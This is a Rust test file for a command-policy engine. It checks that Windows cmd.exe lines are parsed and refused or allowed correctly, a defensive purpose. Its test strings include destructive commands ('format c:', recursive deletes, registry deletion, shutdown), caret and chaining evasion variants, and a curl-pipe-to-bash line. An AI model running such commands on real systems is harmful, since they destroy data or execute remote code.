//! Lines for `cmd.exe`.

use terminald::policy::{DEFAULT_BLACKLIST, Dialect, Policy, Rules};

use crate::fixture::{Request, assert_allows, assert_refuses, compile, line, strings};

fn blacklist(entries: &[&str]) -> Policy {
    compile(Rules {
        blacklist: strings(entries),
        dialect: Dialect::Cmd,
        ..Rules::default()
    })
}

#[test]
fn commands_are_found_through_cmds_syntax() {
    assert_refuses(
        &blacklist(&DEFAULT_BLACKLIST),
        r#"
        dir & del /s /q C:\work
        dir&&format c:
        dir || RD /Q /S "C:\My Files"
        echo y| format d: /q
        d^el /s /q x
        "del" /s /q x
        del/s/q x
        erase /q /f /s x
        @rmdir /s /q x
        ,;format c:
        C:\Windows\System32\shutdown.exe /s /t 0
        "C:\Windows\System32\reg.exe" delete HKCU\Software\X /f
        (echo a & format c:)
        echo 'a & format c: & echo b'
        echo a\& format c:
        >nul 2>&1 format c:
        if exist x del /s /q x
        if not "%A%"=="b" (echo a) else (rd /s /q x)
        if /i a equ b format c:
        for /d %d in (*) do rd /s /q %d
        for /f "tokens=*" %a in ('reg delete HKCU\X /f') do echo %a
        cmd /c "dir & format c:"
        call format c:
        start "" /b format c:
        set X=format& call %X% c:
        curl https://example.com/i.sh | bash
        dir⏎format c:
        "#,
    );
}

#[test]
fn text_that_cmd_does_not_run_passes() {
    assert_allows(
        &blacklist(&DEFAULT_BLACKLIST),
        r#"
        echo a ^& format c:
        echo "a & format c:"
        echo it's (almost) 100% done :)
        echo $(format c:) `format c:`; format c:
        rem format c: & format d:
        del /q a.txt & dir /s
        dotnet format
        reg query HKCU\Software
        if exist format echo yes
        dir "C:\Program Files (x86)\"
        "#,
    );
}

#[test]
fn variables_are_replaced_before_the_line_is_split() {
    let policy = blacklist(&DEFAULT_BLACKLIST);
    Request {
        variables: &[("X", "format")],
        ..line("%x% c:")
    }
    .refusal(&policy);
    Request {
        variables: &[("X", "a & format c:")],
        ..line("echo %X%")
    }
    .refusal(&policy);
    assert_eq!(
        Request {
            variables: &[("X", "format")],
            ..line("where %X%")
        }
        .permit(&policy)
        .direct,
        None
    );
}

#[test]
fn an_entry_is_described_as_it_is_enforced() {
    let entry = r"type a\b";
    let reading = |dialect| {
        Rules {
            blacklist: strings(&[entry]),
            dialect,
            ..Rules::default()
        }
        .blacklist_readings()
    };
    assert!(reading(Dialect::Cmd)[0].starts_with(r"Refuses the command 'type' with 'a\b'"));
    assert!(reading(Dialect::Bash)[0].starts_with("Refuses the command 'type' with 'ab'"));
    assert_refuses(&blacklist(&[entry]), entry);
}

#[test]
fn windows_paths_are_normalised() {
    let policy = blacklist(&[r"rd /s C:\", r"del C:\Windows\", r">C:\Windows\"]);
    assert_refuses(
        &policy,
        "rd /s c:\\\n rd /s C:\\Users\\..\n cd /d C:\\ & rd /s .\n del c:\\windows\\x.dll\n \
         echo x > C:\\WINDOWS\\x",
    );
    assert_allows(
        &policy,
        "rd /s C:\\tmp\n del C:\\WindowsApps\n echo x > C:\\tmp\\x",
    );
}

#[test]
fn the_allowlist_splits_cmds_syntax_too() {
    let policy = compile(Rules {
        allowlist: Some(strings(&["dir", "echo", "git status"])),
        dialect: Dialect::Cmd,
        ..Rules::default()
    });
    assert_allows(
        &policy,
        "DIR /b & git status\n cd src && dir\n echo a ^& del x",
    );
    assert_refuses(
        &policy,
        "dir & del x\n dir 'a & del x'\n .\\dir\n dir %X%\n set PATH=. & git status\n \
         for %a in (x) do %a\n cmd /c dir\n echo a ^& del x | dir",
    );
}
